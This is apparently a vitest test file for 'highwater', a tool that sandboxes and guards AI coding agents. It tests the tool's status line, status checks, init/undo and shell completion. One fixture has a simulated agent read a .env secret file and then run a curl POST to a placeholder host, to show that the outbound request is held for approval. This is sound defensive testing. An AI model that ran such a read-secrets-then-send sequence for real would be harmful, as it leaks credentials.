import { describe, expect, it } from "@effect/vitest"
import { statusLine } from "../../src/adapters/hooks/statusLine.js"
import * as Sandbox from "../../src/sandbox/Sandbox.js"
import { Agent, LiveAgent } from "../support/Agent.js"
import { Home } from "../support/Home.js"
import { inShell, shellExample } from "../support/manual.js"
import { BIN } from "../support/paths.js"

const POST = "curl -d x https://a.example/"
const NOBODY = { by: "nobody", why: "bubblewrap is missing" }

const begun = (policy, confiner) => {
  const agent = new Agent(policy)
  agent.sandbox = Sandbox.layerTest(new Map(), confiner)
  return agent.begin()
}
const headless = (agent) => ((agent.env.CLAUDE_CODE_ENTRYPOINT = "sdk-cli"), agent)

describe("the status line", () => {
  const lineOf = async (agent, id = agent.conversation) =>
    (await agent.inResident(["statusline"], (settings) => statusLine(JSON.stringify({ session_id: id }), settings)))
      .stdout

  it("follows the state and what waits, and records nothing", async () => {
    const agent = await begun()
    expect(await lineOf(agent)).toBe("highwater: has read no secret · sandbox on\n")
    await agent.before("Bash", { command: "docker ps" })
    expect(await lineOf(agent), "a question in the dialog").not.toContain("waiting")
    await headless(agent).shell("HIGHWATER_SECRETS=1 cat .env")
    await agent.shell(POST)
    const before = agent.lines(agent.session)
    expect(await lineOf(agent)).toMatch(/has read a secret · sandbox on · 1 request waiting: highwater approve/)
    expect(agent.lines(agent.session)).toEqual(before)
    expect(await lineOf(agent, "other")).toContain("has not seen this conversation")
  })

  it.each([
    ["sandbox OFF", undefined, NOBODY],
    ["sandbox OFF", "version: 1\nconfine: never\n", undefined],
    ["NOTHING is stopped", "version: 1\nmode: observe\n", undefined]
  ])("says %s under %j and %j", async (words, policy, confiner) => {
    expect(await lineOf(await begun(policy, confiner))).toContain(words)
  })

  it.each(["home/policy.yaml", "home/broker/sessions/claude-code-c1.json"])("tells of damage to %s", async (file) => {
    const agent = await begun()
    agent.write(file, "{ broken")
    expect(await lineOf(agent)).toContain("tools are BLOCKED")
  })

  it("init sets one that runs through the shell prefix, and --undo takes it back", async () => {
    const agent = new LiveAgent()
    agent.write(".claude/settings.json", "{}")
    await agent.ok("init", "--yes")
    await agent.begin()
    const settings = JSON.parse(agent.read(".claude/settings.json"))
    const input = JSON.stringify({ session_id: "c1", cwd: agent.project })
    const throughPrefix = await agent.exec([agent.file("home/shell-prefix"), settings.statusLine.command], input)
    expect(throughPrefix.stdout).toContain("has read no secret")
    expect((await agent.exec([process.execPath, BIN, "statusline"], input)).stdout).toBe(throughPrefix.stdout)
    expect(await agent.ok("init", "--dry-run")).toContain("Nothing to change.")

    agent.write(".claude/settings.json", JSON.stringify({ ...settings, theme: "dark" }))
    await agent.ok("init", "--undo", "--yes")
    expect(JSON.parse(agent.read(".claude/settings.json"))).toEqual({ theme: "dark" })
  })

  it("the person's own stays, and init names the command to add", async () => {
    const home = new Home(null)
    const own = { type: "command", command: "~/line.sh" }
    home.write(".claude/settings.json", JSON.stringify({ statusLine: own }))
    expect(await home.ok("init", "--yes")).toContain("pipe its input to: highwater statusline")
    expect(JSON.parse(home.read(".claude/settings.json")).statusLine).toEqual(own)
  })
})

describe("status", () => {
  it.each([
    ["Its commands run in highwater's sandbox.", undefined, undefined],
    ["OUTSIDE the sandbox, because bubblewrap is missing", undefined, NOBODY],
    ["OUTSIDE the sandbox, because the policy says so", "version: 1\nconfine: never\n", undefined]
  ])("says: %s", async (words, policy, confiner) => {
    const agent = await begun(policy, confiner)
    await agent.shell("npm test")
    await agent.shell("ps")
    expect(await agent.ok("status", agent.session)).toContain(words)
  })

  it("--check passes a conversation whose questions all had a yes in the dialog, and fails after a no", async () => {
    const agent = await begun()
    await agent.shell(POST)
    expect(await agent.cli("status", agent.session, "--check")).toMatchObject({ status: 0 })
    await agent.before("Bash", { command: "docker ps" })
    const { status, stdout } = await agent.cli("status", agent.session, "--check")
    expect(status).toBe(1)
    expect(stdout).toMatch(/refused 1 call.*\n.*docker ps/)
  })

  it("--check fails where the record of a refusal was taken out", async () => {
    const agent = headless(await begun())
    for (const command of [POST, "ls"]) await agent.shell(command)
    const kept = agent.lines(agent.session).filter((line) => !line.includes("a.example"))
    agent.write(`home/journal/${agent.session}.jsonl`, `${kept.join("\n")}\n`)
    expect(await agent.cli("status", agent.session, "--check")).toMatchObject({ status: 1 })
  })

  it.each([
    ["ls", 0],
    [POST, 1],
    [undefined, 1]
  ])("the manual's CI job, with an agent that runs %s, ends with %i", async (command, expected) => {
    const agent = headless(new Agent())
    agent.write(".claude/settings.json", "{}")
    const event = agent.event("PreToolUse", { tool_name: "Bash", tool_input: { command } })
    const claude = `claude() { ${command ? `highwater hook claude-code <<< '${event}'` : ":"}; }`
    const job = inShell(`cd ${agent.project}\n${claude}\n${shellExample("docs/walkthrough.md", 0)}`)
    expect(await agent.exec(job)).toMatchObject({ status: expected })
  })
})

it("summary names the command, and the trust that ends its question", async () => {
  const agent = await begun()
  await agent.shell("docker ps")
  expect(await agent.ok("summary")).toMatch(/It was for: docker ps[^]*highwater trust --program docker/)
})

it("init says which clients are guarded, where another's folder needs a further step", async () => {
  const home = new Home("version: 1\nconfine: never\n")
  for (const file of [".claude/settings.json", ".codex/hooks.json"]) home.write(file, "{}")
  expect(await home.ok("init", "--yes")).toMatch(/Guarded once you restart it: claude-code\.\nNot guarded.*: codex\./)
})

describe("completion", () => {
  const offered = async (...words) => (await new Home().bin("complete", "--", ...words)).stdout.match(/^[^\t\n]+/gm)

  it("offers commands and flags, and leaves files to the shell", async () => {
    expect(await offered("app")).toEqual(["approve", ":4"])
    expect(await offered("trust", "--proj")).toEqual(["--project", ":4"])
    expect(await offered("trust", "--policy", "")).toEqual([":0"])
  })

  it.each(["bash", "zsh", "fish"])("has a script for %s", async (shell) => {
    expect((await new Home().bin("completion", shell)).stdout).toContain("highwater complete --")
  })
})
